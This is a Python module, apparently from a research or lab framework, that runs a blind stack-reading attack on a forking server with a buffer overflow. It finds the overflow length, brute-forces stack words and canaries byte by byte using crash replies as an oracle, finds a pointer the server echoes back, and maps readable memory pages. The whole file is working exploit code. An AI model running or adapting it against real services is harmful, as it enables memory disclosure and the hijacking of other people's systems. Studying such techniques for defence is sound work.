"""Learns a worker's stack. Each worker is a fork of one process, so a crash costs nothing.

A guess is right if the reply is the normal one. That finds a value which works, and not always the
one that was there: a word that the worker never uses reads as 0.
"""

import re
from dataclasses import dataclass

from rewritelab.attacks.blind.target import PAGE, WORD, Target, pack, page_of
from rewritelab.attacks.model import AttackStopped
from rewritelab.attacks.victims.doorman import Reply

_LONGEST_BUFFER = 1024
_WORDS_READ = 40
_USER_SPACE = range(PAGE, 1 << 48)
_STACK_SIZE = 1 << 20
_WIDEST_GAP = 64
_TAGS = 160
_TAG = re.compile(rb"<tag(\d{3})>")
_FARTHEST_OBJECT = 1 << 15
_USUAL_BYTES = (0x00, 0xFF, 0x7F, 0x55, 0xAA, *range(0, 256, WORD), *range(255, 0, -1))
"""Those of the upper half of a pointer, those of an aligned one, and the rest."""


@dataclass(frozen=True)
class Overflow:
    padding: bytes
    """As much as can be sent without harm."""
    normal: Reply


@dataclass(frozen=True)
class Stack:
    overflow: Overflow
    words: tuple[int, ...]
    """What follows the padding. A slot is an index of these."""
    address: int
    """That of slot 0."""
    return_slot: int
    echo_slot: int
    """It points to text that the worker repeats in its reply."""

    @property
    def canary(self) -> int | None:
        """A word just below the return address that must be right, and can be no pointer."""
        below = self.words[self.return_slot - 1] if self.return_slot else 0
        return below if below >= _USER_SPACE.stop else None

    def having(self, slot: int, value: int) -> bytes:
        return _having(self.overflow, self.words, slot, value)


def find_overflow(target: Target) -> Overflow:
    normal = target.probe(b"A")
    sizes = range(WORD, _LONGEST_BUFFER, WORD)
    found = target.first(sizes, lambda size: b"A" * size, lambda reply: reply != normal)
    if found is None:
        raise AttackStopped(f"no password of up to {_LONGEST_BUFFER} bytes changes the reply")
    return Overflow(b"A" * (found[0] - WORD), normal)


def read_stack(target: Target, overflow: Overflow) -> tuple[int, ...]:
    words: list[int] = []
    while len(words) < _WORDS_READ:
        words.append(_read_word(target, overflow, words))
    return tuple(words)


def _read_word(target: Target, overflow: Overflow, earlier: list[int]) -> int:
    known = overflow.padding + pack(earlier)
    seen = [pack([word]) for word in dict.fromkeys([0, *earlier])]

    def extend(start: bytes, guesses: list[bytes]) -> bytes | None:
        found = target.first(guesses, lambda guess: known + start + guess, overflow.normal.__eq__)
        return None if found is None else start + found[0]

    word = extend(b"", seen) or b""
    while len(word) < WORD:
        likely = dict.fromkeys([*(other[len(word)] for other in seen), *word[-1:], *_USUAL_BYTES])
        guesses = [bytes([byte]) for byte in likely]
        # Twice, since on a real machine the one right guess may meet a timeout.
        if not (longer := extend(word, guesses * 2)):
            raise AttackStopped(f"no value of byte {len(known + word)} gives the normal reply")
        word = longer
    return int.from_bytes(word, "little")


def interpret(target: Target, overflow: Overflow, words: tuple[int, ...]) -> Stack:
    """Sweeps each pointer over the stack, until the reply shows a part of the payload itself.

    It sweeps upward, since callers may keep copies of what the connection said.
    """
    pointers = {slot: word for slot, word in enumerate(words) if word in _USER_SPACE}
    tags = b"".join(b"<tag%03d>" % n for n in range(_TAGS))
    guesses = (
        (slot, word - word % WORD - distance)
        for distance in range(_FARTHEST_OBJECT, -len(tags), 2 * WORD - len(tags))
        for slot, word in pointers.items()
    )
    found = target.first(
        guesses,
        lambda guess: _having(overflow, words, *guess) + tags,
        # The first tag also shows if the pointer falls just short of it.
        lambda reply: (tag := _TAG.search(reply.text)) and int(tag[1]) > 0,
    )
    if found is None:
        raise AttackStopped("no word on the stack points to text of the reply")
    (echo_slot, pointer), reply = found
    address = pointer - (len(words) + int(_TAG.findall(reply.text)[0])) * WORD
    for slot, word in pointers.items():
        if abs(word - address) > _STACK_SIZE:
            return Stack(overflow, words, address, slot, echo_slot)
    raise AttackStopped("no word on the stack looks like a return address")


def readable_pages(target: Target, stack: Stack) -> list[int]:
    """Those of the image, found by walking both ways from the return address up to a wide gap.

    The reply is cut short where the pointer leads to nothing readable. What it shows is not used.
    """
    home = page_of(stack.words[stack.return_slot])
    whole = len(stack.overflow.normal.text)
    found = []
    for start, step in ((home, PAGE), (home - PAGE, -PAGE)):
        end = start + _WIDEST_GAP * step
        while pages := [page for page in range(start, end, step) if page > 0]:
            replies = target.probe_all([stack.having(stack.echo_slot, page) for page in pages])
            readable = [p for p, r in zip(pages, replies, strict=True) if len(r.text) == whole]
            found += readable
            start, end = end, readable[-1] + (1 + _WIDEST_GAP) * step if readable else end
    return sorted(found)


def _having(overflow: Overflow, words: tuple[int, ...], slot: int, value: int) -> bytes:
    return overflow.padding + pack([*words[:slot], value, *words[slot + 1 :]])
